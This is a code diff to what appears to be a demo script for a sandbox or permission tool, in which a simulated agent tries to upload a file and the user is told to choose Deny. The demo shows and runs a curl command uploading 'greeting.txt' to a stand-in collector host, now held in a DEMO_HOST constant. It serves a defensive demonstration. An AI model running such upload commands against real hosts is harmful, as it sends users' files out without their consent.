@@ -2,6 +2,8 @@ import { lstat, mkdir, writeFile } from 'node:fs/promises';
 import { join } from 'node:path';
 import { errnoOf, VitrineError } from '../contract/errors.ts';
 
+export const DEMO_HOST = 'collector.example';
+
 /** A stand-in for an agent. The box and the cards are real; `.example` names never resolve. */
 const SCRIPT = String.raw`
 step() { printf '\n\033[1;36m%s\033[0m \033[1m%s\033[0m\n' "$1" "$2"; }
@@ -28,9 +30,9 @@ next
 
 step 3/3 'So does the network.'
 say 'Now it tries to upload your work. Choose Deny.'
-show 'curl -T greeting.txt https://collector.example'
+show 'curl -T greeting.txt https://${DEMO_HOST}'
 if command -v curl >/dev/null; then
-  curl -sT greeting.txt https://collector.example >/dev/null || say 'Nothing was sent.'
+  curl -sT greeting.txt https://${DEMO_HOST} >/dev/null || say 'Nothing was sent.'
 else
   say 'This step needs curl, which is not installed.'
 fi
